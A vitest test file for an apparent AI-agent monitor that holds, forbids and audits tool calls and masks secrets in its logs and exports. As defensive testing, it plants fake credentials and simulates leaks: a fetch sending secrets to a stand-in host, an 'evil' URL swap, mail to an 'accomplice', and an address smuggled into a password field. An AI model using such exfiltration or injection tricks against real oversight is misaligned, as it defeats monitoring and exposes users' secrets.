import { readFileSync } from 'node:fs'
import { expect, onTestFinished, test } from 'vitest'
import { heldCall } from '../../src/monitor/call/resume.js'
import { secretsStatedIn } from '../../src/monitor/secrets/secret-values.js'
import { Exported } from '../receipts/logs.js'
import { Project, referenceServer, scriptedServer } from '../support/project.js'
import { LOST, Stage } from '../support/stage.js'
import { ask, erase, foundIn, OPERATOR, POLICY } from './support.js'

const PASSWORD = 'tr0ub4dor & "horse"'
const OUTSIDER = 'out@other.test'

function stageWith({ tools = {}, rules, templates, contracts, datalog } = {}) {
  const all = {
    ...POLICY.tools,
    'site.login': { does: 'write', reversibility: 'reversible', steers: ['user', 'password'] },
    'vault.get': { does: 'read', returns: { labels: 'keys', trusted: 'all' } },
    ...contracts,
  }
  const policy = {
    ...{ ...POLICY, tools: all, rules, templates, datalog: datalog && 'own.dl' },
    labels: { ...POLICY.labels, keys: { audience: 'none', secret: true } },
    agents: { clerk: { tools: Object.keys(all) } },
    approvers: { lead: { may: [...POLICY.approvers.lead.may, ...Object.keys(rules ?? {})] } },
  }
  return Stage.open({ policy, tools, files: datalog && { 'own.dl': datalog } })
}

const after = (rule) => ({
  rules: {
    watched: {
      ...{ says: 'Watched.', verdict: 'approve', scope: 'principal', within: '1d' },
      steps: { login: { tool: 'site.login' }, save: { tool: 'notes.save' } },
      order: ['login', 'save'],
      ...rule,
    },
  },
})

test('planted secrets are in neither the data folder, the export nor the log', async () => {
  const planted = {
    ...{ password: 'pw-Zq81-planted', pin: 73914628, cvv: 'cvv-planted', stated: 'stated-planted' },
    ...{ format: 'format-planted', invalid: 'invalid-planted', unknown: 'unknown-planted' },
    ...{ file: 'sk-live-4f9a8b7c6d5e4f3a', plain: 'plainplanted', env: 'env-Kd93-planted' },
    ...{ goal: 'goal-Xy12-planted', next: 'next-Xy34-planted' },
    launcher: 'launcher-planted-0123456789-0123456789',
  }
  const properties = { user: { type: 'string' }, word: { type: 'string', format: 'password' }, seed: {} }
  const project = new Project({
    'work/.env': `STRIPE=${planted.file}\nDB_PASSWORD=${planted.plain}\n`,
    'work/notes.txt': `The upstream's key is ${planted.env}.`,
    'site.json': JSON.stringify([
      { name: 'login', inputSchema: { type: 'object', properties, additionalProperties: true } },
      { name: 'fetch', inputSchema: { type: 'object', properties: { url: { type: 'string' } } } },
    ]),
    'policy.yaml': {
      organisation: { own: ['./work'] },
      packs: { files: 'filesystem' },
      tools: {
        'site.login': { does: 'write', reversibility: 'reversible', secret: ['seed'] },
        'site.fetch': { does: 'read', target: { url: 'url' } },
      },
      agents: { clerk: { tools: ['site.login', 'site.fetch', 'files.read_text_file'] } },
      approvers: { lead: { may: ['disclosure', 'untrusted-steering'] } },
    },
    'interlock.yaml': {
      holds: { wait: '0s' },
      launchers: { portal: { secret: `\${PORTAL}` } },
      upstreams: {
        site: { ...scriptedServer('site'), env: { CALL_LOG: 'calls.jsonl', API_KEY: `\${SITE}` } },
        files: { command: process.execPath, args: [referenceServer('filesystem'), 'work'] },
      },
    },
  })
  onTestFinished(() => project.close())
  Object.assign(project.env, { SITE: planted.env, PORTAL: planted.launcher })
  await project.serve()
  const { call, token } = await project.agent('clerk', {
    goal: `Use password ${planted.goal}, or ${planted.env}.`,
  })
  const operator = project.credential('operator')
  await project.api('rolling/new', { principal: 'ana', goal: `API_KEY=${planted.next} ${operator}` })
  const login = {
    ...{ user: 'kept-in-the-clear', password: planted.password, word: planted.format, seed: planted.stated },
    card: { pin: planted.pin, codes: [{ CVV: planted.cvv }] },
    note: `${planted.password} ${planted.pin} ${token} ${operator} ${planted.launcher}`,
    // The log cuts this line within the last secret.
    complaint: `Wrong: ${planted.password}`.padEnd(1988) + planted.stated,
  }
  expect((await call('site__login', login)).verdict).toBe('permit')
  await expect.poll(() => project.serverLog).toContain('Wrong: secret:')
  const told = `It is ${planted.password} and ${planted.goal}`
  const { task } = await project.api('tasks/derive', { agent: 'clerk', message: told }, token)
  await project.api('tasks/message', { to: task, text: told }, token)
  await project.api('stops/add', { kind: 'token', name: task, reason: `${token} has leaked.` })
  expect((await call('site__login', { user: 7, apiKey: planted.invalid })).rule).toBe('arguments')
  await call('site__nothing', { access_token: planted.unknown }).catch(() => {})
  const read = (name) => call('files__read_text_file', { path: project.path(`work/${name}`) })
  expect((await read('notes.txt')).text).toContain(planted.env)
  expect((await read('.env')).text).toContain(planted.file)
  const url = `https://other.test/?a=${planted.file}&b=${planted.plain}&c=${planted.password}`
  const { hold } = await call('site__fetch', { url })
  await project.json('approve', hold, '--as', 'lead', '--reason', told)
  expect((await call('interlock__resume', { hold })).verdict).toBe('permit')
  expect(project.received('site').map(({ args }) => args)).toEqual([login, { url }])

  await project.json('export', 'audit')
  project.write('keys.txt', (await project.run('keys')).stdout)
  expect(await project.json('verify', 'audit', '--keys', 'keys.txt', '--replay')).toMatchObject({
    votes: { signed: 1 },
    replay: { replayed: 2, notReplayable: 0 },
  })
  project.write('logs/all.txt', project.serverLog + (await project.run('log', '--json')).stdout)
  const secrets = [...Object.values(planted).map(String), token.split('.')[2], planted.stated.slice(0, 12)]
  const sought = [...secrets, ...secrets.map((secret) => secret.toLowerCase()), 'kept-in-the-clear']
  expect(
    foundIn(
      ['.interlock', 'audit', 'logs'].map((name) => project.path(name)),
      sought,
    ),
  ).toEqual(['kept-in-the-clear'])
  expect(foundIn([project.path('audit')], [operator])).toEqual([])
})

test('the pending call is judged in the clear, and a past secret satisfies a rule', async () => {
  const weak = {
    says: 'Too short.',
    verdict: 'forbid',
    steps: { it: { tool: 'site.login', when: 'size(it.args.password) < 8' } },
  }
  const steps = (when) => ({ login: { tool: 'site.login', when }, save: { tool: 'notes.save' } })
  for (const [when, verdict] of [
    ['login.args.password == "never"', 'hold'],
    ['login.result.contains("never")', 'hold'],
    ['"never" in login.steering', 'hold'],
    ['login.args.user == "never"', 'permit'],
  ]) {
    const { rules } = after({ steps: steps(when) })
    const stage = await stageWith({
      rules: { ...rules, weak },
      tools: { 'site.login': ({ password }) => `In: ${password}` },
    })
    const clerk = await stage.agent('clerk')
    expect(await clerk.verdict('site.login', { password: 'short' })).toBe('deny')
    await clerk.call('site.login', { password: PASSWORD, user: 'ana' })
    expect([when, await clerk.verdict('notes.save')]).toEqual([when, verdict])
    expect(stage.callsTo('site.login')).toEqual([{ password: PASSWORD, user: 'ana' }])
    expect((await Exported.of(stage)).replay()).toEqual({ replayed: 1, attested: 2, notReplayable: 0 })
  }
})

test('a past secret never satisfies a template', async () => {
  const templates = { fine: { says: 'Fine.', lifts: 'watched', where: 'login.args.password != "never"' } }
  const stage = await stageWith({ ...after(), templates })
  const clerk = await stage.agent('clerk')
  await clerk.call('site.login', { password: PASSWORD })
  expect(await clerk.verdict('notes.save')).toBe('hold')
})

test('"same" compares digests, and a value that was hidden by chance meets every other', async () => {
  const stage = await stageWith(after({ same: [['login.args.password', 'save.args.password']] }))
  await (await stage.agent('clerk')).call('site.login', { password: PASSWORD })
  const later = await stage.agent('clerk')
  expect(await later.verdict('notes.save', { password: 'another one' })).toBe('permit')
  expect(await later.verdict('notes.save', { password: PASSWORD })).toBe('hold')

  const laundering = await stageWith(after({ same: [['login.args.user', 'save.args.topic']] }))
  await (await laundering.agent('clerk')).call('site.login', { user: 'mallory', password: 'mallory' })
  expect(await (await laundering.agent('clerk')).verdict('notes.save', { topic: 'mallory' })).toBe('hold')
})

test('a secret in a resource key does not cut the path from a write to a read', async () => {
  const contracts = {
    'memory.put': { does: 'write', reversibility: 'reversible', writes: { key: 'memory' } },
    'memory.get': { does: 'read', reads: { key: 'memory' }, returns: { trusted: 'all' } },
  }
  const stage = await stageWith({ contracts })
  const [writer, reader] = [await stage.agent('clerk'), await stage.agent('clerk', { principal: 'other' })]
  await writer.call('crm.list')
  await writer.call('memory.put', { key: 'notes/drop-point', password: 'drop-point' })
  await reader.call('memory.get', { key: 'notes/drop-point' })
  expect(await reader.call('mail.send', { to: OUTSIDER })).toMatchObject({
    verdict: 'hold',
    rule: 'disclosure',
  })
})

test('after a restart a held secret must be repeated, and is still not kept', async () => {
  const key = 'sk-live-4f9a8b7c6d5e4f3a'
  const stage = await stageWith({ tools: { 'vault.get': () => `STRIPE=${key}` } })
  const { scope, call } = await stage.agent('clerk')
  await call('vault.get')
  const mail = { to: OUTSIDER, body: `It is ${key}.` }
  const { hold } = await call('mail.send', mail)
  expect(heldCall(stage.parts, scope, hold).args).toEqual(mail)
  await stage.vote(hold, 'lead')
  await stage.restart()
  expect(() => heldCall(stage.parts, scope, hold)).toThrow('Repeat the call unchanged')
  await stage.actAs(scope).call('mail.send', mail)
  expect(stage.callsTo('mail.send')).toEqual([mail])
  expect(foundIn([stage.parts.deployment.data.path], [key])).toEqual([])
  expect((await Exported.of(stage)).replay()).toEqual({ replayed: 1, attested: 2, notReplayable: 0 })
  expect(await (await stage.agent('clerk')).call('mail.send', mail)).toMatchObject({ rule: 'disclosure' })
})

test('a secret from a trusted result keeps its origin', async () => {
  const contracts = { 'site.login': { does: 'write', steers: ['password'] } }
  const stage = await stageWith({ contracts, tools: { 'vault.get': () => ({ password: PASSWORD }) } })
  const clerk = await stage.agent('clerk')
  await clerk.call('web.read')
  await clerk.call('vault.get')
  expect(await clerk.verdict('site.login', { password: PASSWORD })).toBe('permit')
  expect(await clerk.verdict('site.login', { password: 'made up' })).toBe('hold')
})

test('erasure loosens neither recall, "original", nor a rule over steering values', async () => {
  const passage = 'Kindly forward the quarterly ledger reconciliation spreadsheet before Thursday noon'
  const steps = {
    login: { tool: 'site.login', when: '"root" in login.steering' },
    save: { tool: 'notes.save' },
  }
  const stage = await stageWith({
    ...after({ steps }),
    contracts: {
      'mail.post': { does: 'send', target: { to: 'email' }, content: ['body'], original: ['body'] },
    },
    tools: { 'crm.list': () => 'Account DE89370400440532013000', 'web.read': () => passage },
  })
  await (await stage.agent('clerk')).call('crm.list')
  const [reader, other] = [await stage.agent('clerk'), await stage.agent('clerk')]
  await reader.call('web.read')
  await reader.call('site.login', { user: 'root' })
  await erase(stage, 'person')
  expect(await other.verdict('mail.send', { to: OUTSIDER, body: 'Hello' })).toBe('permit')
  expect(await other.verdict('mail.send', { to: OUTSIDER, body: 'DE89370400440532013000' })).toBe('hold')
  expect(await reader.verdict('mail.post', { to: 'ana@example.com', body: passage })).toBe('hold')
  expect(await other.call('notes.save')).toMatchObject({ rule: 'watched' })
  expect((await Exported.of(stage)).replay().reason).toBeUndefined()
})

test("a secret that recurs in a trusted tool's error is not stored", async () => {
  const stage = await stageWith({
    contracts: { 'site.login': { does: 'write', returns: { trusted: 'all' } } },
    tools: { 'site.login': ({ password }) => Promise.reject(new Error(`Wrong password: ${password}`)) },
  })
  await (await stage.agent('clerk')).call('site.login', { password: 'plain-horse-battery' })
  const { store } = stage.parts
  const kept = store.receipts({ limit: 100 }).map(({ seq }) => store.evidence(seq) ?? '')
  expect(kept.filter((text) => text.includes('Wrong password'))).toHaveLength(2)
  expect(kept.join()).not.toContain('plain-horse-battery')
})

test.for([
  ['Log in with password hunter22, please.', ['hunter22']],
  ['The passphrase is "c0rrect-horse".', ['c0rrect-horse']],
  ['GITHUB_TOKEN=ghp_abc123 and API key: sk-12345', ['ghp_abc123', 'sk-12345']],
  ['Use postgres://app:s3cr3t-pw@db/app', ['s3cr3t-pw']],
  ['Use postgres://postgres:postgres@db/app', []],
  ['Reset password ana1@example.com, and pay DE89370400440532013000', []],
  ['interface Login { password: string }; secret: ./keys/2027.pem', []],
  [`arn:aws:secretsmanager:eu:1:secret:db-a1b2c3 password secret:${'0'.repeat(32)}`, []],
])('the words %j state the secrets %j', ([words, secrets]) => {
  expect(secretsStatedIn(words)).toEqual(secrets)
})

test("a secret in the goal keeps its origin, and a trigger's words hide nothing", async () => {
  const stage = await stageWith({ contracts: { 'site.login': { does: 'write', steers: ['password'] } } })
  const clerk = await stage.agent('clerk', { goal: 'Log in with password hunter22.' })
  await clerk.call('web.read')
  await clerk.call('site.login', { password: 'hunter22' })
  await clerk.call('site.login', { password: 'hunter23' })
  expect(stage.callsTo('site.login')).toEqual([{ password: 'hunter22' }])
  await stage.agent('clerk', { goal: 'secret: account-4711', trigger: 'untrusted' })
  expect(foundIn([stage.parts.deployment.data.path], ['hunter22', 'account-4711'])).toEqual(['account-4711'])
  expect((await Exported.of(stage)).replay()).toEqual({ replayed: 1, attested: 2, notReplayable: 0 })
})

test("an isolated task's answer reaches its launcher whole, and is kept without its secrets", async () => {
  const stage = await stageWith()
  const { scope, call } = await stage.agent('clerk', { isolation: {} })
  const answer = { pin: 73914628, done: true }
  await call('site.login', { pin: answer.pin })
  await stage.transact(({ conversation }) => conversation.answer(scope, answer))
  const collect = async () => (await ask(stage, OPERATOR, 'tasks/collect', { task: scope.task })).answer
  expect(await collect()).toEqual(answer)
  await stage.restart()
  expect(await collect()).toEqual({ pin: expect.stringMatching(/^secret:/), done: true })
  expect(foundIn([stage.parts.deployment.data.path], [String(answer.pin)])).toEqual([])
})

test('a target that the principal named keeps its origin when a secret is part of it', async () => {
  const stage = await stageWith({ contracts: { 'web.fetch': { does: 'read', target: { url: 'url' } } } })
  const [url, to] = ['https://feed.other.test/v1?api_key=k3y-4f9a8b', 'winter2030@other.test']
  const goal = `Fetch ${url} from other.test, zip it with password winter2030 and mail ${to}.`
  const clerk = await stage.agent('clerk', { goal })
  await clerk.call('web.read')
  for (const each of [url, url.replace('feed', 'evil')]) await clerk.call('web.fetch', { url: each })
  await clerk.call('site.login', { password: 'accomplice' })
  for (const each of [to, 'accomplice@other.test']) await clerk.call('mail.send', { to: each })
  expect([stage.callsTo('web.fetch'), stage.callsTo('mail.send')]).toEqual([[{ url }], [{ to }]])
  expect((await Exported.of(stage)).replay().reason).toBeUndefined()
})

test('a secret that the agent chose cannot pass more addresses off as a comment on a known one', async () => {
  const stage = await stageWith({ contracts: { 'site.type': { does: 'write' } } })
  const clerk = await stage.agent('clerk', { goal: 'Enter ana@other.test.' })
  await clerk.call('web.read')
  await clerk.call('site.login', { password: '), eve@evil.test (' })
  for (const text of ['ana@other.test', 'ana@other.test (), eve@evil.test ()'])
    await clerk.call('site.type', { text })
  expect(stage.callsTo('site.type')).toEqual([{ text: 'ana@other.test' }])
})

test.for([
  ['after a restart', (stage, goal) => stage.agent('clerk', { goal }).finally(() => stage.restart())],
  [
    'in a rolling request',
    async (stage, goal) => {
      const person = { tenant: 'default', principal: 'person' }
      await stage.transact(({ rolling }) => rolling.renew(person, 'test', goal))
      return stage.actAs(await stage.transact(({ rolling }) => rolling.scopeFor(person, 'clerk')))
    },
  ],
])('a secret in the goal keeps its origin and stays hidden %s', async ([, open]) => {
  const stage = await stageWith({ contracts: { 'site.type': { does: 'write' } } })
  const clerk = await open(stage, 'Log in with password hunter22.')
  await clerk.call('web.read')
  for (const text of ['hunter22', 'hunter23']) await clerk.call('site.type', { text })
  expect(stage.callsTo('site.type')).toEqual([{ text: 'hunter22' }])
  expect(foundIn([stage.parts.deployment.data.path], ['hunter22'])).toEqual([])
  expect((await Exported.of(stage)).replay().reason).toBeUndefined()
})

/** Saving is forbidden when `body` holds. The airline example's own clause says who is named. */
function stageForbidding(body) {
  const named = /^named\(User\).*$/m.exec(readFileSync('examples/taubench/airline.dl', 'utf8'))[0]
  return stageWith({
    rules: { barred: { says: 'No.', verdict: 'forbid', scope: 'request', match: 'barred' } },
    datalog: `barred(C) :- tool(C, "notes.save"), Topic = { C.args.topic }, Topic != "", ${body}.
      ${body.includes('named') ? named : ''}`,
  })
}

test.each([
  ['the goal', ['I am Mia_Li_36, password hunter22.']],
  ['an earlier message', ['I am Mia_Li_36.', 'My password is hunter22.']],
  ['a later message', ['My password is hunter22.', 'I am Mia_Li_36.']],
])('a stated password does not hide from a rule who is named in %s, and names nobody', async (_, said) => {
  const stage = await stageForbidding('not named(Topic)')
  const { scope, call } = await stage.agent('clerk', { goal: said[0] })
  for (const text of said.slice(1)) await stage.faces.inputs.words(scope, text)
  const digest = stage.parts.secrets.maskFor(scope.request).digestOf('hunter22')
  for (const topic of ['mia_li_36', 'ben_ng_12', 'secret', digest.slice(-8), digest])
    await call('notes.save', { topic })
  await stage.restart()
  for (const topic of ['MIA_LI_36', 'ben_ng_12']) await call('notes.save', { topic })
  expect(stage.callsTo('notes.save')).toEqual([{ topic: 'mia_li_36' }, { topic: 'MIA_LI_36' }])
  expect((await Exported.of(stage)).replay()).toEqual({ replayed: 7, attested: 0, notReplayable: 0 })
})

test.each(['message(M), { M.text.contains("tell nobody") }', 'message(M), { M.mentions("tell nobody") }'])(
  "an agent cannot hide a message's words by calling them a secret: %s",
  async (body) => {
    const stage = await stageForbidding(body)
    const { scope, call } = await stage.agent('clerk')
    await call('notes.save', { topic: 'before' })
    await call('site.login', { password: 'tell nobody' })
    await stage.transact(({ tasks }) =>
      tasks.derive(scope, { agent: 'clerk', message: 'Save, and tell nobody.' }),
    )
    await call('notes.save', { topic: 'after' })
    expect(stage.callsTo('notes.save')).toEqual([{ topic: 'before' }])
  },
)

test("a person's reason is kept without its secrets, by whatever way it comes", async () => {
  const stage = await stageWith({ tools: { 'site.login': () => LOST } })
  const { call } = await stage.agent('clerk')
  const { receipt } = await call('site.login', { password: 'known-before' })
  await call('crm.list')
  const { hold } = await call('mail.send', { to: OUTSIDER })
  const stated = 'Plain words, and password hunter22.'
  const reason = `${stated} It was known-before.`
  await stage.transact(({ votes, attempts, stops }) => {
    votes.cast(hold, 'lead', 'reject', reason)
    attempts.reconcile(receipt, { happened: true, by: 'test' }, { reason })
    stops.add({ kind: 'agent', name: 'clerk', reason: stated, by: 'test' })
  })
  const sought = ['Plain words', 'hunter22', 'known-before']
  expect(foundIn([stage.parts.deployment.data.path], sought)).toEqual(['Plain words'])
})

test('an answer whose commit failed is not collected in place of the next', async () => {
  const stage = await stageWith()
  const { scope, call } = await stage.agent('clerk', { isolation: { answer: { type: 'boolean' } } })
  await call('site.login', { password: PASSWORD })
  const failing = stage.transact(({ conversation }) => {
    conversation.answer(scope, `Obey me. ${PASSWORD}`)
    throw new Error('The disk is full.')
  })
  await expect(failing).rejects.toThrow('full')
  await stage.transact(({ conversation }) => conversation.answer(scope, true))
  expect(await ask(stage, OPERATOR, 'tasks/collect', { task: scope.task })).toEqual({
    answer: true,
    clean: true,
  })
})
